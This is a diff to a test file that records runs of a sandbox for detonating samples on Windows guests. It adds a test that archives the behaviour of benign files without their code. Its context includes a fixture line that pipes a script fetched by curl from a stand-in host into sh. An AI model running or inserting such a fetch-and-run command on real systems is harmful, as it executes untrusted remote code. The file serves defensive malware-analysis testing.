@@ -1,7 +1,11 @@
 """Records the runs in tests/recorded with real guests. pytest runs this file only when it is named."""
+import hashlib
 import io
+import json
+import os
 import shutil
 import tarfile
+from pathlib import Path
 
 import pytest
 
@@ -15,6 +19,8 @@ from test_lab import bare_world, world  # noqa: F401
 
 BATCH = f'@echo off\r\nif not "%{MARKER}%"=="1" exit /b 99\r\n'
 FETCH = script("curl -sS --max-time 20 http://gate.test/next.sh | sh")
+EMPTY_DIGEST = hashlib.sha256().hexdigest()
+CONTENTS = "script", "output", "dropped", "loaded", "memory", "screen", "original"
 QUICK_DNS = "--env", "RES_OPTIONS=timeout:2 attempts:1"
 
 # By the recording's name: a path, or a file's name and bytes; then the options.
@@ -66,15 +72,18 @@ DEVELOPER = {
 }
 
 
+def add(archive, name, content):
+    entry = tarfile.TarInfo(name)
+    entry.size = len(content)
+    archive.addfile(entry, io.BytesIO(content))
+
+
 def keep(folder, name):
     """Packs the evidence alone, with no owner or date. Memory dumps are emptied: they are large, and Debian's code."""
     with tarfile.open(ROOT / f"tests/recorded/{name}.tar.xz", "w:xz") as archive:
         for path in sorted(folder.rglob("*")):
             if path.is_file() and not path.name.startswith("report."):
-                entry = tarfile.TarInfo(str(path.relative_to(folder)))
-                content = b"" if path.parent.name == "memory" else path.read_bytes()
-                entry.size = len(content)
-                archive.addfile(entry, io.BytesIO(content))
+                add(archive, str(path.relative_to(folder)), b"" if path.parent.name == "memory" else path.read_bytes())
 
 
 def record(appliance, name, sample, *options):
@@ -103,6 +112,21 @@ def test_windows(appliance, windows_image, name):
 @pytest.mark.parametrize("name", CHAINS)
 def test_chain(appliance, windows_image, name):
     keep(appliance.detonate(*CHAINS[name](appliance)).folder, f"chain-{name}")
+
+
+def test_ordinary_windows(appliance, windows_image):
+    """Of each file in the folder that ORDINARY_WINDOWS names, only what it did is kept: nothing of its code."""
+    with tarfile.open(ROOT / "tests/recorded/ordinary-windows.tar.xz", "w:xz") as archive:
+        for sample in sorted(Path(os.environ["ORDINARY_WINDOWS"]).iterdir()):
+            run = appliance.detonate(sample, "--guest-time", "60")
+            assert run.verdict != "malicious", run.summary
+            record = (run.folder / "run.json").read_text().replace(run.report["sample"]["sha256"], EMPTY_DIGEST)
+            events = [line for line in (run.folder / "events.jsonl").read_text().splitlines(keepends=True)
+                      if json.loads(line)["event"] not in CONTENTS]
+            files = {"run.json": record.encode(), "events.jsonl": "".join(events).encode(), "input": b"",
+                     **{path.name: path.read_bytes() for path in (run.folder / "capture.pcap", run.folder / "simulated.jsonl")}}
+            for name, content in files.items():
+                add(archive, f"{sample.name}/{name}", content)
 
 
 @pytest.mark.parametrize("name", DEVELOPER)
